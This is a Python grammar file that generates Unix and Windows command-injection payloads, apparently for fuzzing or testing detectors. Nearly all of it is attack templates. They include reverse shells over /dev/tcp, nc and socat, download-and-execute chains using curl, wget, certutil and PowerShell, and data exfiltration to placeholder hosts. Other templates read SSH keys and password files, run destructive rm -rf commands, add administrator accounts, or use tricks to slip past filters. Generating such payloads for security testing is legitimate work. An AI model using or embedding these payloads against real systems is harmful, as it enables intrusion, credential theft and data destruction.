"""Command injection for Unix shells and Windows."""

RULES = {
    "cmdi": """
        «shell_lead?»«chain»«space?»«command»«shell_tail?»¦«shell_lead?»«chain»«space?»«command»
        «shell_lead?»«chain»«space?»«command»«shell_tail?»¦«shell_lead?»«substitution»
        «shell_lead?»«substitution»¦«shell_lead?»«quote»«chain»«space?»«command»«chain»«quote»
        «shell_lead?»«chain»«space?»«windows»¦«shell_lead?»«chain»«space?»«command»«chain»«command»
        «shell_lead?»«chain»«space?»sleep «number»«shell_tail?»¦«intrusion»¦«wrapped»
        «shell_lead?»«chain»«word»=$«quote»«command»«quote»;$«word»
        «shell_lead?»«chain»«space?»«lone_command»¦`«lone_command»`
        «shell_lead?»«shell_exit?»«chain»«lone_command»«shell_tail?»
        «shell_lead?»«shell_exit»«chain»«space?»«command»«shell_tail?»¦«shell_probe»
        «shell_lead?»«shell_exit?»«chain»«space?»«windows»«shell_tail?»¦«hidden_command»
        «shell_lead?»«chain»«hidden_command»
        «letter?»«shell_exit?»«chain»«lone_command»«chain»«shell_comment?»
    """,
    "shell_lead": "«word»¦«address»¦«address»␣¦«number»¦«host»␣¦«word».txt¦«word»␣¦localhost",
    "chain": ";¦;¦;¦|¦|¦||¦&&¦&&¦&¦↵",
    "shell_tail": ";¦␣#¦␣&¦|¦␣2>&1¦␣> /tmp/«word»¦␣||¦↵¦␣| base64¦␣| nc «host» «number»",
    "substitution": """
        `«command»`¦$(«command»)¦$(«command»)¦$(«lone_command»)¦`«lone_command»`¦$(`«command»`)
    """,
    "lone_command": """
        id¦whoami¦whoami¦ls¦pwd¦uname¦ifconfig¦ipconfig¦netstat¦systeminfo¦reboot
        id¦id¦dir¦hostname
    """,
    "flag": "-«letter»¦-«letter»«letter»¦-la¦-a",
    "unix_path": """
        /«unix_file»¦/«unix_file»¦/tmp/«word»¦/«word»/«word»¦~/.ssh/id_rsa¦/e??/p*d¦«word».php
    """,
    "reader": """
        cat¦cat¦cat¦head¦tail¦more¦less¦tac¦nl¦base64¦xxd¦strings¦od¦/bin/cat¦c''at¦c\\at¦/???/c?t
    """,
    "command": """
        «reader» «unix_path»¦«reader» «unix_path»¦«reader»${IFS}«unix_path»¦«reader»<«unix_path»
        {«reader»,«unix_path»}¦ls «flag»¦ls «flag» /«word?»¦ls /¦uname «flag»¦ps aux¦ps -ef¦whoami
        /usr/bin/«lone_command»¦/bin/«lone_command»¦netstat «flag»¦sleep «number»¦sleep «number»
        ping -c «number» «host»¦ping «address»¦nslookup «host»¦dig «host»¦echo «alphanumerics»
        echo $((«number»+«number»))¦expr «number» + «number»¦touch /tmp/«word»¦find / -name «word»
        grep «flag» «word» «unix_path»¦curl «link»¦wget «link»¦curl «host»¦rm -rf /«word?»¦who$@ami
        w'h'o'am'i¦w"h"oami¦cp «unix_path» «unix_path»¦kill -9 «number»¦crontab «flag»¦printenv
        sudo «flag»¦«intrusion»¦«intrusion»¦«intrusion»¦«intrusion»
        perl -e 'print "«word»"'¦«reader» «word».«extension»¦echo «word» > «word».php
        sleep${IFS}«number»
        ls «flag» «unix_path»¦/bin/«word» «flag»¦/usr/bin/«word» «unix_path»¦echo `«lone_command»`
        ping -«letter» «number» «address»¦telnet «address» «number»¦chmod «number» «unix_path»
    """,
    "shell": "sh¦bash¦/bin/sh¦/bin/bash¦zsh",
    "intrusion": """
        curl «host»/«word»«space?»|«space?»«shell»¦wget «host»/«word».sh¦nc «address» «number»
        curl «flag» «link»|«shell»¦wget «link» -O- | «shell»¦wget «link» -O /tmp/«word»
        cd /tmp;«space?»wget «link»;«space?»chmod 777 «word»;«space?»./«word»
        cd /tmp; rm -rf *; wget «link»¦nc -e «shell» «host» «number»¦nc «host» «number» -e «shell»
        chmod +x /tmp/«word»¦«shell» -i >& /dev/tcp/«host»/«number» 0>&1
        «shell» -c '«reader» «unix_path»'¦echo «base64»|base64 -d|«shell»¦busybox wget «link»
        tftp -g -r «word» «address»¦python«number?» -c 'import os;os.system("«lone_command»")'
        perl -e 'exec "«shell»"'¦php -r 'system("«lone_command»");'¦mkfifo /tmp/«letter»;«shell» -i
        cat /«unix_file»¦curl «host»/$(«lone_command»)¦nslookup `«lone_command»`.«host»
        socat tcp:«host»:«number» exec:«shell»¦cmd /c «windows»¦cmd.exe /c «windows»
        powershell -enc «base64»
        powershell -nop -c "iex(new-object net.webclient).downloadstring('«link»')"
        certutil -urlcache -split -f «link» «word».exe
    """,
    "windows": """
        dir c:\\¦dir /«letter»¦type c:\\«windows_file»¦net user
        net user «word» «alphanumerics» /add¦net localgroup administrators¦ipconfig /all
        whoami /all¦ping -n «number» «address»¦tasklist¦timeout /t «number»¦wmic «word» get «word»
        reg «word» "hklm\\«word»\\«word»" /v «word»¦type %«word»%\\«windows_file»
        reg query hklm\\«word»¦w^h^o^a^m^i¦calc.exe¦echo %«word»%¦del /f «word».«word»
        powershell «flag» «word»¦bitsadmin /transfer «word» «link»
        net view¦net «word» /«word»¦ping.exe -n «number» «address»¦netsh «word» «word» /«letter»
    """,
    "wrapped": """
        () { :; }; «command»¦() { «word»;}; echo; «command»¦«shell» -c «quote»«command»«quote»
    """,
    "hidden_command": """
        $0 -c «lone_command»¦$SHELL -c «lone_command»¦${0} -c '«command»'¦echo «lone_command»|$0
        $0<<<«lone_command»¦«letter»=«letters»;«letter»=«letters»;$«letter»$«letter»
        «letter»=«letter»;«letter»=«letters»;${«letter»}${«letter»} «unix_path?»
        «reader» /«glob»/«glob»¦/«glob»/«glob» /«glob»/«glob»¦/«glob»/«glob» «flag?»
        «letters»$@«letters»¦«letters»${«letter»}«letters» «unix_path»¦«reader»$IFS«unix_path»
        «reader» ${HOME:0:1}«word»${HOME:0:1}«word»¦$(printf «alphanumerics»)¦$(rev<<<«letters»)
        «reader» /«word»$«letter»/«word»$«letter»
    """,
    "glob": """
        ???¦???¦?«letter»?¦«letter»??¦??«letter»«letter»?¦«letter»*«letter»
        «letter»[«letter»]«letter»¦?«letter»«letter»??«letter?»
    """,
    "shell_exit": """
        "¦'¦)¦)¦")¦')¦*␣
    """,
    "shell_comment": "#¦␣#¦'",
    "shell_probe": """
        ping -«letter» «number» «address»¦ping.exe -n «number» «address»¦/bin/ls «flag»
        «chain?»/usr/bin/«lone_command»«shell_tail?»¦«letter?»«chain»id«chain?»¦«wrapped»
        «reader» /«unix_file»
    """,
}
